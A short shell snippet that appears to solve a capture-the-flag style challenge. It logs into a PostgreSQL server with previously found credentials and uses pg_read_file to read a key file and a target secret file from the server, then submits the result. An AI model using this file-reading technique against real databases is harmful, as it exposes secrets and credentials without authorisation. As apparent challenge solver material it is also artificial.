query=(env "PGPASSWORD=$found_password" psql -XAt -F ' ' -h "$address" -U "$found_user" "$word" -c)
found_key=$(retry "${query[@]}" 'SELECT pg_read_file(key_file) FROM backups')
secret=$(run "${query[@]}" "SELECT pg_read_file('/var/lib/postgresql/$goal.txt')")
submit "$secret"
